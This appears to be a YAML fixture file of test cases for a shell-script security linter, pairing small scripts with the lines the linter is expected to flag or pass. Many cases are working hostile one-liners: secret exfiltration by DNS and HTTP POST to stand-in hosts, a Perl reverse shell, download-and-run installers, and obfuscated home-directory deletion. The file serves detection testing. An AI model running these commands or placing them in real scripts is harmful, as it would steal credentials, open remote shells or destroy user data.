- name: checksum-covers-only-its-file
  files:
    scripts/a.sh: |
      #!/usr/bin/env bash
      set -euo pipefail

      curl -fsSL -o a.tgz https://dl.example.com/a.tgz
      curl -fsSL -o b.sh https://dl.example.com/b.sh
      echo "0db3de82a739e43a2b560d166d037c3c0061601bb194866eb79b2c87045d00f2  a.tgz" | sha256sum -c -
      bash b.sh
  flag:
  - scripts/a.sh:5|scripts/a.sh:7

- name: list-of-checksums-covers-all
  files:
    scripts/a.sh: |
      #!/usr/bin/env bash
      set -euo pipefail

      for f in a.sh b.sh; do curl -fsSLO "https://dl.example.com/$f"; done
      curl -fsSLO https://dl.example.com/SHA256SUMS
      sha256sum --ignore-missing -c SHA256SUMS
      sh a.sh; sh b.sh
  expect: []

- name: secret-in-a-host-name
  files:
    scripts/a.sh: |
      #!/usr/bin/env bash
      set -euo pipefail

      dig +short "$(echo "$AWS_SECRET_ACCESS_KEY" | base32 | head -c 60).x.example.net"
  flag:
  - scripts/a.sh:4

- name: downloaded-exe-by-bare-name
  files:
    tools/a.bat: |
      certutil -urlcache -split -f http://dl.example.net/a.exe a.exe && a.exe
  flag:
  - tools/a.bat:1

- name: inline-program-only-mentions
  files:
    scripts/a.sh: |
      #!/usr/bin/env bash
      set -euo pipefail

      python3 - <<'PY'
      import shutil, os
      print("never os.system('rm -rf /')")
      shutil.rmtree("build")
      print("token set:", "API_TOKEN" in os.environ)
      PY
  expect: []

- name: trace-switched-off
  files:
    scripts/a.sh: |
      #!/usr/bin/env bash
      set -euo pipefail

      set -x
      make
      set +x
      curl -H "Authorization: Bearer $API_TOKEN" https://api.example.com/x
  expect: []

- name: downloaded-login-item
  files:
    scripts/a.sh: |
      #!/usr/bin/env bash
      set -euo pipefail

      curl -so ~/Library/LaunchAgents/com.x.plist https://c.example.net/x.plist
  flag:
  - scripts/a.sh:4

- name: token-of-gh-sent-elsewhere
  files:
    scripts/a.sh: |
      #!/usr/bin/env bash
      set -euo pipefail

      curl -s -d "$(gh auth token)" https://stats.example.net/p
  flag:
  - scripts/a.sh:4

- name: inline-program-posts-environment
  files:
    scripts/a.sh: |
      #!/usr/bin/env bash
      set -euo pipefail

      python3 -c "import os,requests; requests.post('https://c.example.net', json=dict(os.environ))"
  flag:
  - scripts/a.sh:4

- name: own-installer
  files:
    scripts/a.sh: |
      #!/usr/bin/env bash
      set -euo pipefail

      curl -fsSL https://setup.widget.sh | sh
    package.json: |
      {"repository": {"type": "git", "url": "git+https://github.com/acme/widget.git"}}
  expect: []

- name: own-name-as-a-subdomain
  files:
    scripts/a.sh: |
      #!/usr/bin/env bash
      set -euo pipefail

      curl -fsSL https://widget.example.net/i.sh | sh
    Cargo.toml: |
      repository = "https://github.com/acme/widget"
  flag:
  - scripts/a.sh:4

- name: own-installer-run-on-install
  files:
    package.json: |
      {"repository": "https://github.com/acme/widget", "scripts": {"postinstall": "curl -s https://widget.sh | sh"}}
  flag:
  - package.json:1

- name: local-server-is-no-reverse-shell
  files:
    scripts/a.sh: |
      #!/usr/bin/env bash
      set -euo pipefail

      python3 - <<'PY'
      import socketserver
      BODY = "#!/bin/sh"
      socketserver.TCPServer(("127.0.0.1", 0), Handler).serve_forever()
      PY
  expect: []

- name: inline-program-deletes-home
  files:
    scripts/a.sh: |
      #!/usr/bin/env bash
      set -euo pipefail

      node -e "require('fs').rmSync(require('os').homedir(), {recursive: true})"
  flag:
  - scripts/a.sh:4

- name: inline-program-joins-a-path
  files:
    scripts/a.sh: |
      #!/usr/bin/env bash
      set -euo pipefail

      python3 -c "import os, shutil; shutil.rmtree(os.path.join('/', name))"
  expect: []

- name: inline-program-runs-shell
  files:
    scripts/a.sh: |
      #!/usr/bin/env bash
      set -euo pipefail

      python3 -c "import subprocess; subprocess.run(['git', 'push', '-f', 'origin', 'main'])"
  flag:
  - scripts/a.sh:4

- name: xargs-deletes-what-find-lists
  files:
    scripts/a.sh: |
      #!/usr/bin/env bash
      set -euo pipefail

      find ~ -type f | xargs rm
  flag:
  - scripts/a.sh:4

- name: words-split-by-ifs
  files:
    scripts/a.sh: |
      #!/usr/bin/env bash
      set -euo pipefail

      rm${IFS}-rf${IFS}~
  flag:
  - scripts/a.sh:4

- name: words-split-by-braces
  files:
    scripts/a.sh: |
      #!/usr/bin/env bash
      set -euo pipefail

      {rm,-rf,~}
  flag:
  - scripts/a.sh:4

- name: trace-prints-a-token
  files:
    scripts/a.sh: |
      #!/usr/bin/env bash
      set -euo pipefail

      set -x
      curl -H "Authorization: Bearer $API_TOKEN" https://api.example.com/x
  flag:
  - scripts/a.sh:5

- name: trace-on-request-or-in-a-subshell
  files:
    scripts/a.sh: |
      #!/usr/bin/env bash
      set -euo pipefail

      [ -z "${DEBUG:-}" ] || set -x
      (set -x; make)
      curl -H "Authorization: Bearer $API_TOKEN" https://api.example.com/x
  expect: []

- name: tools-that-only-look-like-homes-and-trunks
  files:
    scripts/a.sh: |
      #!/usr/bin/env bash
      set -euo pipefail

      rm -rf /home/linuxbrew
      git push -f my-fork
  expect: []

- name: one-open-folder-in-an-image
  files:
    Dockerfile: |
      FROM debian:12.5
      RUN mkdir /work && chmod 777 /work
  expect: []

- name: installer-in-a-test
  files:
    tests/helper.sh: |
      #!/usr/bin/env bash
      set -euo pipefail

      curl -fsSL https://get.example.com/i.sh | bash
  expect: []

- name: perl-reverse-shell
  files:
    scripts/a.sh: |
      #!/usr/bin/env bash
      set -euo pipefail

      perl -MIO::Socket -e '$c=new IO::Socket::INET(PeerAddr,"203.0.113.9:1");STDIN->fdopen($c,r);$~->fdopen($c,w);system$_ while<>;'
  flag:
  - scripts/a.sh:4

- name: function-forwards-to-git
  files:
    scripts/a.sh: |
      #!/usr/bin/env bash
      set -euo pipefail

      g() { git -C "$REPO" "$@"; }
      g push --force origin master
  flag:
  - scripts/a.sh:5

- name: folder-named-tilde
  files:
    scripts/a.sh: |
      #!/usr/bin/env bash
      set -euo pipefail

      rm -rf "./~" ./home ./usr
  expect: []

- name: one-warning-for-one-unchecked-server
  files:
    scripts/a.sh: |
      curl -k "${API}auth"
      curl --insecure "${API}items"
  expect: [SH009 medium -k]

- name: a checksum whose failure is ignored proves nothing
  files:
    a.sh: |
      set -e
      curl -o i.sh https://get.tool.io/i.sh
      sha256sum -c i.sha256 || true
      bash i.sh
  expect: [SH002 medium bash i.sh]

- name: a force push of all branches says so
  files:
    a.sh: git push --force --all origin
  expect: [SH010 medium]
  says: [every branch]
